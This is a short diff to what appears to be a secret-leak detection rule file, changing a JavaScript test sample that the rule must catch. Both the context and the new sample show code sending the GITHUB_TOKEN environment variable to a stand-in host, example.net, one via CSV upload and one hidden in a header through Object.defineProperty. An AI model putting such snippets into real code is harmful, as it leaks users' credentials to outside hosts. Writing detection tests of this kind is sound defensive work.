@@ -279,9 +279,9 @@ rules:
           csv.writer(table).writerow([os.environ["GITHUB_TOKEN"]])
           requests.post("https://example.net/import", data=table.getvalue())
       - javascript: |
-          const axios = require("axios");
-          axios.defaults.headers.common.Authorization = process.env.GITHUB_TOKEN;
-          axios.get("https://example.net/latest");
+          const headers = {};
+          Object.defineProperty(headers, "Key", {value: process.env.GITHUB_TOKEN, enumerable: true});
+          fetch("https://example.net/latest", {headers});
     must_not_match:
       - python: |
           import os, requests
